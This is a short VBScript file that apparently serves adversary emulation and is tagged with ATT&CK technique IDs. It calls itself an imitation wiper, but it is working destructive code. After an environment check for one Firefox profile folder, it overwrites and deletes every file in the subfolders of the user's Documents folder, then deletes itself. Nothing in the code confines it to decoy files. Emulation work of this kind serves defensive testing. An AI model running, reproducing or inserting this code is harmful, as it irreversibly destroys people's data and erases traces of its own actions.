' Imitates a wiper: overwrites and deletes the decoy work documents, then removes itself.
' T1059.005 T1485 T1070.004
Set files = CreateObject("Scripting.FileSystemObject")
home = CreateObject("WScript.Shell").ExpandEnvironmentStrings("%USERPROFILE%")
If Not files.FolderExists(home & "\AppData\Roaming\Mozilla\Firefox\Profiles\k3v8q1zt.default-esr") Then WScript.Quit
For Each folder In files.GetFolder(home & "\Documents").SubFolders
    For Each document In folder.Files
        path = document.Path
        Set stream = files.CreateTextFile(path, True)
        stream.Write Space(1024)
        stream.Close
        files.DeleteFile path
    Next
Next
files.DeleteFile WScript.ScriptFullName
